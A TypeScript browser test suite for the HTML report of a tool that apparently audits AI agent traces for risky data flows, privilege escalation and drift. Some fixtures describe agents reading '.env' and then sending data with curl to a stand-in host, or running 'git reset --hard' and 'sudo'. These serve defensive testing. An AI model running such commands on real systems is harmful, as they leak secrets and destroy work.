import { readFileSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { pathToFileURL } from 'node:url';
import type { Browser, Page } from 'playwright-core';
import { afterAll, beforeAll, expect, it, onTestFinished } from 'vitest';
import { launchChromium } from '../../scripts/browser.js';
import { npmPackages } from '../../scripts/tools.js';
import {
  denseTeam,
  flowingSession,
  HOSTILE_NAMES,
  HOSTILE_TRACE,
  riskySession,
  type Step,
  stepTrace,
} from '../report/support/traces.js';
import { type ClaudeAgent, claudeSession } from '../support/claude-transcript.js';
import { ROOT, runCli } from '../support/cli.js';
import { scratch } from '../support/scratch.js';
import { corpus, describeWithShared } from '../support/shared.js';

const EXAMPLE = join(ROOT, 'examples/claude-code');
const [CREW, DRIFTED] = [
  join(ROOT, 'examples/crewai/run.jsonl'),
  join(ROOT, 'examples/crewai/run-extra-tool.jsonl'),
];
const BOXES = '#canvas > svg:not(.away) .box';

let browser: Browser;
beforeAll(async () => {
  browser = await launchChromium();
});
afterAll(() => browser.close());

/** Fails the test if the page ever logs, throws, breaks its content security policy or makes a request. */
async function open(words: string[], input = '', cwd = scratch()): Promise<Page> {
  const file = join(cwd, 'report.html');
  writeFileSync(file, runCli([...words, '--format', 'html'], { cwd, input }).stdout);
  const page = await browser.newPage({ viewport: { width: 1366, height: 768 } });
  const address = pathToFileURL(file).href;
  const noise: string[] = [];
  page.on('console', (message) => noise.push(message.text()));
  page.on('pageerror', (error) => noise.push(error.message));
  page.on('request', (request) => request.url() !== address && noise.push(request.url()));
  onTestFinished(async () => {
    await page.close();
    expect(noise).toEqual([]);
  });
  await page.goto(address);
  return page;
}

function boxes(page: Page, kind: string): Promise<string[]> {
  return page
    .locator(BOXES + kind)
    .evaluateAll((all) => all.map((box) => box.getAttribute('data-id') ?? '').sort());
}

/** A page of made-up Claude Code sessions, a day apart, whose ids start with 1, 2 and so on. */
function openSessions(...works: ((main: ClaudeAgent) => ClaudeAgent)[]): Promise<Page> {
  const files = works.map((work, at) => {
    const id = `${(at + 1).toString(16).padEnd(8, '0')}-0000-4000-8000-000000000000`;
    return work(claudeSession({ id, start: Date.UTC(2026, 0, 5 + at, 9) }).prompt())
      .say()
      .files('logs/');
  });
  return open(['scan', 'logs'], '', scratch(Object.assign({}, ...files)));
}

function reading(files: number): (main: ClaudeAgent) => ClaudeAgent {
  return (main) => {
    for (let n = 0; n < files; n++) main.call('Read', { file_path: `${n}.ts` }, `text ${n}`);
    return main;
  };
}

const texts = (page: Page, selector: string): Promise<string[]> => page.locator(selector).allTextContents();

/** Chooses every node and finding of both drawings, sorts every table, and changes the theme. */
async function clickThrough(page: Page): Promise<void> {
  for (let drawing = 0; drawing <= (await page.locator('#unfold').count()); drawing++) {
    if (drawing > 0) await page.click('#unfold');
    await page.click('#fit');
    for (const box of await page.locator(BOXES).all()) {
      await box.click();
      expect(await boxes(page, '.chosen')).toEqual([await box.getAttribute('data-id')]);
      expect(await box.locator('title').textContent()).toContain(await page.textContent('#details h2'));
    }
  }
  for (const finding of await page.locator('#intro .choices [data-topic]').all()) {
    await page.keyboard.press('Escape');
    await finding.click();
    expect(await page.textContent('#details')).toContain(await finding.locator('.gist').textContent());
  }
  for (const button of await page.locator('.sortable th button, #theme').all()) await button.click();
}

/** The flows that can be seen, as `source → sink`. */
function flows(page: Page, kind = ''): Promise<string[]> {
  return page.locator(`#canvas > svg:not(.away) .line.flow${kind}`).evaluateAll((all) =>
    all
      .filter((line) => getComputedStyle(line).display !== 'none')
      .map((line) => line.textContent?.replace(' passes values to ', ' → ').split(':')[0] ?? '')
      .sort(),
  );
}

it('draws flows, lights that of a finding, and tells of a tool what it did reach', async () => {
  const page = await openSessions(flowingSession);
  const mail = 'WebFetch → mcp__mail__send_email';
  expect(await flows(page, '.of-secret')).toEqual(['Bash → Bash']);
  expect(await flows(page, '.of-prose')).toEqual([mail]);
  expect(await flows(page, '.of-field')).toEqual(['mcp__crm__list_leads → mcp__crm__update_lead']);
  expect(await page.textContent('.legend')).toContain('flow of a secretflow from textflow from a field');
  for (const [words, flow] of Object.entries({ 'seen to leave': 'Bash → Bash', 'took an address': mail })) {
    await page.locator('#intro [data-topic]', { hasText: words }).click();
    expect(await flows(page, '.lit')).toEqual([flow]);
    await page.keyboard.press('Escape');
  }
  await page.click('[data-id="tool:WebFetch"]');
  expect(await flows(page, '.bright')).toEqual([mail]);
  expect((await texts(page, '#details h3'))[0]).toBe('What its output did reach');
  expect(await texts(page, '#details .sentences li')).toEqual([
    'an address from the text of WebFetch into mcp__mail__send_email(to), in 1 call',
  ]);
  expect(await page.content()).not.toMatch(/eve@|zebulon|lead-4711|plum7/i);
});

it('draws the flows for which it had no room when their tool is chosen', async () => {
  const page = await openSessions((main) => {
    for (let n = 0; n < 16; n++) {
      main.call(`mcp__a${n % 4}__list`, {}, `{"id": "item-${n}"}`);
      main.call(`mcp__b${n >> 2}__update`, { id: `item-${n}` });
    }
    return main;
  });
  expect(await flows(page)).toHaveLength(12);
  await page.click('[data-id="tool:mcp__a3__list"]');
  expect(await flows(page, '.bright')).toEqual([0, 1, 2, 3].map((n) => `mcp__a3__list → mcp__b${n}__update`));
});

it('shows on the graph, and in words, the radii that blast gives', async () => {
  const page = await open(['scan', EXAMPLE]);
  const { failure, compromise } = JSON.parse(
    runCli(['blast', EXAMPLE, '--node', 'researcher', '-f', 'json']).stdout,
  );
  const { tools, fetchedFrom, sentTo, calls } = compromise.causal;
  await page.click('[data-id="agent:researcher"]');
  expect(await boxes(page, '.cut-off')).toEqual(failure.unreachable);
  expect(await boxes(page, '.steered')).toEqual(
    [...compromise.agents, ...tools, ...[...fetchedFrom, ...sentTo].map((host) => `host:${host}`)].sort(),
  );
  expect(await page.textContent('#details')).toMatch(
    new RegExp(
      `If it fails${failure.callsLost} of 30 calls.*If it is compromised.*steered ${calls} of 30 calls`,
    ),
  );
  await clickThrough(page);
});

it("lights a finding's path, with its evidence and hint", async () => {
  const page = await open(['scan', EXAMPLE]);
  await page.click('#intro [data-topic="0"]');
  expect((await page.locator('.line.lit title').allTextContents()).sort()).toEqual([
    'Bash sends to git:origin',
    'Bash sends to validator.example.net',
    'main calls Bash: ×5, 1 failed',
    'main calls mcp__tracker__get_issue: ×1',
  ]);
  expect(await page.textContent('#details')).toMatch(/behind an approval.*read the secret: \S+\.jsonl:28/s);
  expect(await page.locator('.lane .link').allTextContents()).toEqual([
    'main',
    'Explore',
    'researcher',
    'code-reviewer',
  ]);
  expect(await page.textContent('.card > .subsection')).toMatch(
    /retry storm.*Tokens per turn.*What to change/s,
  );
});

it('works by keyboard, pans and zooms, and prints the whole graph in light colours', async () => {
  const page = await open(['scan', EXAMPLE]);
  const main = () => page.locator('[data-id="agent:main"] .body').boundingBox();
  const ground = () => page.evaluate('getComputedStyle(document.querySelector("#explorer")).backgroundColor');
  for (const key of ['/', 'Tab', 'Tab', 'Tab', 'Tab', 'ArrowRight', 'Enter']) await page.keyboard.press(key);
  expect(await boxes(page, '.chosen')).toEqual(['agent:main']);
  const before = await main();
  await page.mouse.move(60, 220);
  await page.mouse.down();
  await page.mouse.move(160, 220, { steps: 3 });
  await page.mouse.up();
  expect((await main())?.x).toBeCloseTo((before?.x ?? 0) + 100, 0);
  expect(await boxes(page, '.chosen')).toEqual(['agent:main']);
  await page.keyboard.press('+');
  expect((await main())?.width).toBeCloseTo((before?.width ?? 0) * 1.3, 0);

  await page.emulateMedia({ colorScheme: 'dark' });
  expect(await ground()).toBe('rgb(24, 28, 35)');
  await page.emulateMedia({ media: 'print' });
  expect(await ground()).toBe('rgb(255, 255, 255)');
  expect(await page.evaluate('getComputedStyle(document.querySelector(".scene")).transform')).toBe('none');
  await page.emulateMedia({ media: 'screen' });
  await page.setViewportSize({ width: 380, height: 700 });
  expect(await page.evaluate('document.documentElement.scrollWidth')).toBe(380);
});

it('sorts runs, and shows the timeline of the one chosen', async () => {
  const run = (id: string, calls: number) =>
    stepTrace(
      Array.from({ length: calls }, (_, n) => [id, 'tool_call', `t${n % 3}`]),
      id,
    );
  const page = await open(['scan', '-'], run('a', 9) + run('b', 10) + run('c', 2));
  const order = () => page.locator('[data-run]').allTextContents();
  await page.click('[aria-label="Runs"] th:has-text("Calls")');
  expect(await order()).toEqual(['b', 'a', 'c']);
  await page.click('[aria-label="Runs"] th:has-text("Calls")');
  expect(await order()).toEqual(['c', 'a', 'b']);
  await page.click('[data-run]:text-is("a")');
  expect(await page.locator('#timeline .mark').count()).toBe(9);
  await clickThrough(page);
});

it('shows effects on roles, edges and the timeline, and nothing that a call held', async () => {
  const page = await openSessions(riskySession);
  expect(await texts(page, '[data-id="agent:main"] .deed')).toEqual(['rewrites history', 'escalates']);
  expect(await texts(page, '[data-id="agent:deployer"] .deed')).toEqual(['publishes', 'persists']);
  expect(await boxes(page, '.tool:has(.effect)')).toEqual(['tool:Bash', 'tool:Write']);
  expect((await texts(page, '#canvas .line:has(.effect) title')).sort()).toEqual([
    'deployer calls Bash: ×1, ▲ publishes',
    'deployer calls Write: ×1, ▲ persists',
    'main calls Bash: ×3, 1 failed, ▲ rewrites history, ▲ escalates',
  ]);

  await page.click('.effects button:has-text("publishes")');
  expect(await texts(page, '.line.lit title')).toEqual(['deployer calls Bash: ×1, ▲ publishes']);
  expect(await page.textContent('#details code')).toBe('agent-certify show publishes logs');
  await page.click('#canvas .line:has(title:has-text("persists")) .effect');
  expect(await page.textContent('#details')).toMatch(
    /deployerDid or triedpublished or deployed something, with Bashchanged what runs or logs in later, with Write/,
  );
  await page.fill('#search', 'rewrites_history');
  expect(await boxes(page, '.lit')).toEqual(['agent:main', 'tool:Bash']);

  expect(await page.locator('#timeline .flag').count()).toBe(4);
  await page.locator('#timeline .flag').last().click();
  expect(await page.textContent('#moment')).toMatch(/^deployer.*changed what runs or logs in later/);
  expect(await page.content()).not.toMatch(/--force|bashrc|attic/);
});

it('lights the link that a hint says to change, off the path and among many tools, on a phone too', async () => {
  const page = await openSessions((main) => {
    for (let n = 0; n < 60; n++) main.call(`mcp__s${n % 30}__list_items`, { n });
    for (const n of [1, 2]) main.call('WebFetch', { url: `https://a.example/${n}` });
    main.call('Read', { file_path: '.env' });
    for (const n of [1, 2]) main.call('Bash', { command: `curl -d x https://b.example/${n}` });
    return main;
  });
  await page.setViewportSize({ width: 390, height: 844 });
  await page.reload();
  await page.click('#intro .choices button:has-text("exposure")');
  expect(await page.textContent('#details .hint')).toContain('Put main → Read behind an approval');
  expect(await page.getAttribute('path.advice', 'data-link')).toBe('agent:main → tool:Read');
  for (const part of ['.advice rect', `${BOXES}[data-id="agent:main"]`, `${BOXES}[data-id="tool:Read"]`]) {
    const { x = -1, y = -1, width = 0 } = (await page.locator(part).boundingBox()) ?? {};
    expect([x >= 0 && y >= 0, x + width <= 390], part).toEqual([true, true]);
  }
  await page.keyboard.press('Escape');
  expect(await page.locator('.advice').count()).toBe(0);
});

it('draws the links that would mend a weak point, and a gate as a control', async () => {
  const page = await openSessions((main) =>
    reading(1)(main)
      .delegate('finder', (finder) => finder.call('Grep'))
      .delegate('pusher', (pusher) => pusher.call('Bash')),
  );
  const proposed = () => page.locator('.proposed').evaluateAll((all) => all.map((link) => link.dataset.link));
  await page.click('.card li:has-text("Let main call Grep too") .link');
  expect(await proposed()).toEqual(['agent:main → tool:Grep']);
  await page.click('.card li:has-text("Add a standby") .link');
  expect(await proposed()).toEqual([
    'agent:main → agent:pusher',
    'agent:pusher → agent:pusher',
    'agent:pusher → tool:Bash',
  ]);
  expect(await texts(page, '.advice text')).toEqual(['add standby']);

  const steps: Step[] = [
    ['planner', 'handoff', 'human_approval'],
    ['human_approval', 'handoff', 'sender'],
    ['sender', 'tool_call', 'send_email'],
  ];
  const gated = await open(['scan', '-'], stepTrace(steps));
  expect(await boxes(gated, ':has(.shield)')).toEqual(['agent:human_approval']);
  expect(await boxes(gated, ':has(.diamond)')).toEqual(['agent:planner', 'agent:sender']);
});

it.each([1366, 390])('paints nothing over a failure in a crowded timeline, at %i px', async (width) => {
  const page = await openSessions((main) => {
    for (let n = 0; n < 100; n++)
      main
        .fail('Bash', { command: `make ${n}` })
        .refuse('Edit')
        .call('Read');
    return main;
  });
  await page.setViewportSize({ width, height: 800 });
  await page.locator('#timeline').scrollIntoViewIfNeeded();
  const onTop = await page.locator('#timeline .failed').evaluateAll((all) =>
    all.map((mark) => {
      const { right, y, height } = mark.getBoundingClientRect();
      return mark.ownerDocument.elementFromPoint(right - 1, y + height / 2).className;
    }),
  );
  expect(onTop).toEqual(Array(100).fill('mark failed'));
});

it('gives the time, file and line of a mark, by keyboard and by a tap near it', async () => {
  const page = await openSessions(riskySession);
  const after = async (...keys: string[]): Promise<string | null> => {
    for (const key of keys) await page.keyboard.press(key);
    return page.textContent('#moment');
  };
  const file = 'logs/10000000-0000-4000-8000-000000000000';
  await page.focus('#later');
  expect(await after('Tab', 'ArrowRight')).toBe(
    `main: 1 call, succeededRead 2026-01-05 09:00:04 UTC ${file}.jsonl:2`,
  );
  expect(await after('n', 'n')).toBe(
    `main: 1 call, failed▲ tried to raise its privilegesBash 2026-01-05 09:00:12 UTC ${file}.jsonl:6`,
  );
  expect(await after('ArrowDown')).toMatch(/^deployer.*Bash .*subagents\/agent-\w+\.jsonl:2$/);
  expect(await after('p')).toMatch(/^main: 1 call, failed/);
  await after('Tab');
  expect(await page.locator('#timeline :focus').count()).toBe(0);

  const { x = 0, y = 0 } = (await page.locator('#timeline .mark').first().boundingBox()) ?? {};
  await page.mouse.click(x - 8, y);
  expect(await after()).toMatch(/Read .*:2$/);
});

it('draws the run that the selector names, after Back', async () => {
  const page = await openSessions(reading(2), reading(5));
  await page.selectOption('#run', '0');
  await page.goto('about:blank');
  await page.goBack();
  expect(await page.inputValue('#run')).toBe('0');
  await expect.poll(() => page.locator('#timeline .mark').count()).toBe(2);
});

it('opens the run that is double-clicked, though the first click scrolls another under the pointer', async () => {
  const page = await openSessions(...Array.from({ length: 12 }, (_, n) => reading(n + 1)));
  // Where the second click lands depends on how far the page has to scroll.
  for (const further of [0, 8, 16, 24, 32]) {
    await page.locator('[aria-label="Runs"]').evaluate((table) => table.parentElement.scrollIntoView(false));
    await page.evaluate(`scrollBy(0, ${further})`);
    await page.dblclick('[data-run="10"]');
    expect(await page.inputValue('#run')).toBe('10');
  }
  // Two clicks on a control that stays where it is both count.
  const width = async () => (await page.locator('[data-id="agent:main"] .body').boundingBox())?.width ?? 0;
  const before = await width();
  await page.dblclick('#zoom-in');
  expect(await width()).toBeCloseTo(before * 1.3 ** 2, 0);
});

it("gives a role of one run's timeline the figures of that run, and says when they cover all", async () => {
  const page = await openSessions(
    (main) => main.delegate('Explore', reading(7)),
    (main) => main.delegate('Explore', (one) => reading(2)(one).fail('Grep')).delegate('Explore', reading(1)),
  );
  await page.locator('.lane .link:text-is("Explore")').first().click();
  expect(await page.textContent('#moment h3')).toBe('Explore instance 1 of 2 in run 20000000');
  expect(await texts(page, '#moment dd')).toEqual([
    '3, 1 failed',
    'All its instances: 4, 1 failed',
    'Read 2 and Grep 1',
    '930',
  ]);
  await page.click('#moment .link');
  expect(await page.textContent('#details')).toMatch(/agent · all 2 runsExplore.*Calls11, 1 failed/);
});

it('folds single points of failure last, and marks a fold that holds one', async () => {
  const team = (lone: number): string => {
    const worker = (name: string, tool: string, calls: number): Step[] => [
      ['boss', 'handoff', name],
      ...Array.from({ length: calls }, (): Step => [name, 'tool_call', tool]),
    ];
    const busy = Array.from({ length: 25 }, (_, n) => worker(`busy${n}`, 'read_file', 5));
    const alone = Array.from({ length: lone }, (_, n) => worker(`lone${n}`, `read_${n}`, 1));
    return stepTrace([...busy, ...alone].flat());
  };
  expect(await boxes(await open(['scan', '-'], team(1)), ':has(.diamond)')).toEqual([
    'agent:boss',
    'agent:lone0',
  ]);
  const page = await open(['scan', '-'], team(18));
  expect(await boxes(page, ':has(.diamond)')).toContain('fold:agents');
  await page.click('#fit');
  await page.click(`${BOXES}[data-id="fold:agents"]`);
  expect((await texts(page, '#details .choices li')).slice(0, 2)).toEqual([
    'lone9 agent · single point of failure',
    'busy0 agent',
  ]);
});

it('shows each name with its figures in every table, at 390 px', async () => {
  const page = await open(['scan', EXAMPLE, CREW]);
  await page.setViewportSize({ width: 390, height: 844 });
  expect(await page.locator('.sortable').count()).toBeGreaterThanOrEqual(3);
  const outside = await page
    .locator('.sortable :is(th, td)')
    .evaluateAll((all) => all.filter((cell) => cell.getBoundingClientRect().right > 390).length);
  expect(outside).toBe(0);
  const label = 'getComputedStyle(document.querySelector("[aria-label=Runs] td.figure"), "::before").content';
  expect(await page.evaluate(label)).toMatch(/calls/);
});

it('finds every box by the label that it shows', async () => {
  const page = await openSessions((main) => {
    for (const verb of ['get', 'list', 'read', 'find']) main.call(`mcp__wiki__${verb}_page`);
    return main
      .call('mcp__tracker__get_issue')
      .call('mcp__plugin_context_seven_server__resolve_library')
      .call(`mcp__x__read_${'very_'.repeat(12)}long_name`)
      .call('TodoWrite')
      .call('TaskList');
  });
  const labels = await texts(page, `${BOXES} .name`);
  expect(labels).toEqual(
    expect.arrayContaining(['tracker › get_issue', 'wiki: 4 tools', 'plugin… › resolve_library']),
  );
  for (const label of labels) {
    await page.fill('#search', label);
    await page.keyboard.press('Enter');
    expect(await texts(page, `${BOXES}.chosen .name`)).toEqual([label]);
  }
  await page.fill('#search', 'Tracker > get');
  expect(await boxes(page, '.lit')).toEqual(['tool:mcp__tracker__get_issue']);
});

it.each([
  ['engineering', ['high', 'medium', 'low']],
  ['compliance', ['control required', 'review advised', 'record only']],
])('sorts levels by their rank, for %s', async (perspective, levels) => {
  const calls = (role: string, count: number): Step[] => [
    ['boss', 'handoff', role],
    ...Array.from({ length: count }, (): Step => [role, 'tool_call', 'read_file']),
  ];
  const trace = stepTrace([...calls('idle', 0), ...calls('some', 10), ...calls('busy', 100)]);
  const page = await open(['scan', '-', '--perspective', perspective], trace);
  for (const order of [levels, levels.toReversed()]) {
    await page.click('th:has-text("level")');
    expect([...new Set(await texts(page, 'table:has(th:has-text("level")) td:nth-child(3)'))]).toEqual(order);
  }
});

it('draws what a drifted crew added, and what it left unused', async () => {
  const page = await open(['diff', CREW, DRIFTED]);
  expect(await boxes(page, '.added')).toEqual(['tool:send_email']);
  expect(await boxes(page, ':has(.gained)')).toEqual(['agent:Writer']);
  await clickThrough(page);
  const other = await open(['diff', CREW, '-'], stepTrace([['Writer', 'tool_call', 'write_file']]));
  expect(await boxes(other, '.agent.unused')).toEqual(['agent:Crew Manager', 'agent:{topic} Researcher']);
  await clickThrough(other);
});

it('draws a new effect as drift, on the role and on the link, and lights only the links that have one', async () => {
  const session = (id: string, command: string) =>
    claudeSession({ id })
      .prompt()
      .call('Bash', { command: 'git reset --hard' })
      .call('Bash', { command })
      .delegate('tester', (tester) => tester.call('Bash', { command }))
      .say()
      .files(`${id}/`);
  const cwd = scratch({ ...session('before', 'ls'), ...session('after', 'sudo ls') });
  const page = await open(['diff', 'before', 'after'], '', cwd);
  expect(await texts(page, '[data-id="agent:main"] .deed')).toEqual(['new: escalates', 'discards work']);
  const links = ['main calls Bash', 'tester calls Bash'];
  const lines = async (kind: string) =>
    (await texts(page, `#canvas .line${kind} title`)).map((title) => title.split(':')[0]).sort();
  expect(await lines('.added')).toEqual(links);
  await page.click('.effects button:has-text("escalates")');
  expect(await lines('.lit')).toEqual(links);
  const command = (await page.textContent('#details code')) ?? '';
  expect(runCli(command.split(' ').slice(1), { cwd }).stdout).toContain('sudo ls');
});

it('draws the same drift against a certificate', async () => {
  const cwd = scratch();
  runCli(['keygen', 'key.pem'], { cwd });
  runCli(['certify', CREW, '--key', 'key.pem', '--name', 'crew'], { cwd });
  const page = await open(['verify', DRIFTED, '--public-key', 'key.pem.pub', '--name', 'crew'], '', cwd);
  expect(await page.textContent('h1')).toBe('crew fails verification: 1 critical finding');
  expect(await boxes(page, '.added')).toEqual(['tool:send_email']);
  await clickThrough(page);
});

it('finds any node of 2,000, and lights the fold that holds it', async () => {
  const page = await open(['scan', '-'], denseTeam(200, 9));
  await page.fill('#search', 'READ_77_3');
  await page.keyboard.press('Enter');
  expect(await boxes(page, '.chosen')).toEqual(['fold:tools']);
  expect(await page.textContent('#details h2')).toBe('read_77_3');
  await page.click('#unfold');
  expect(await boxes(page, '')).toHaveLength(110);
});

it('keeps names as text on the page, and lets nothing else run', async () => {
  const page = await open(['scan', '-'], HOSTILE_TRACE);
  await clickThrough(page);
  expect((await page.locator('.box.tool .name').allTextContents()).sort()).toEqual(HOSTILE_NAMES.toSorted());
  expect(await page.locator('.lane .link').allTextContents()).toEqual(['main', ...HOSTILE_NAMES]);
  expect(await page.locator('img, a, #planted, [onfocus], script:not(body > script)').count()).toBe(0);
  expect(readFileSync(new URL(page.url()), 'utf8')).toMatch(
    /content="default-src 'none'; script-src 'sha256-[^ ]+';/,
  );
});

it.each(['11.4.1', '13.0.0'])('keeps names as text in the chart that Mermaid %s draws', async (version) => {
  const chart = runCli(['scan', '-', '--format', 'mermaid'], { input: HOSTILE_TRACE }).stdout;
  const folder = npmPackages(`mermaid-${version}`, [`mermaid@${version}`]);
  const page = await browser.newPage();
  onTestFinished(() => page.close());
  await page.addScriptTag({ path: join(folder, 'node_modules/mermaid/dist/mermaid.min.js') });
  await page.setContent(
    await page.evaluate(`mermaid.render('chart', ${JSON.stringify(chart)}).then(({ svg }) => svg)`),
  );
  // Labels wrap, and hold full-width signs and word joiners.
  const bare = (text: string) => text.normalize('NFKC').replace(/[\s\u2060]/g, '');
  const labels = await page.locator('.node').allTextContents();
  expect(labels.map((label) => bare(label).replace(/(1call|singlepoint).*/, '')).sort()).toEqual(
    [...HOSTILE_NAMES, ...HOSTILE_NAMES, 'main', 'user'].map(bare).sort(),
  );
});

describeWithShared('reports of real runs', () => {
  it.each([
    ['a single agent', 'recorded/claude-code/a-single', 1],
    ['a nested run', 'claude-code/multi-nested-depth2', 2],
    ['the baseline project', 'claude-code/baseline-project', 3],
  ])('opens that of %s, with every label inside its box', async (_, folder, roles) => {
    const page = await open(['scan', corpus(folder)]);
    expect(await boxes(page, '.agent')).toHaveLength(roles);
    await clickThrough(page);
    const spilling = await page.locator(BOXES).evaluateAll(
      (all) =>
        all.filter((box) => {
          const [body, name, note] = ['.body', '.name', '.note'].map((part) =>
            box.querySelector(part).getBBox(),
          );
          const sameRow = note.width > 0 && note.y < name.y + name.height - 2;
          return name.x + name.width > (sameRow ? note.x : body.width);
        }).length,
    );
    expect(spilling).toBe(0);
  });
});
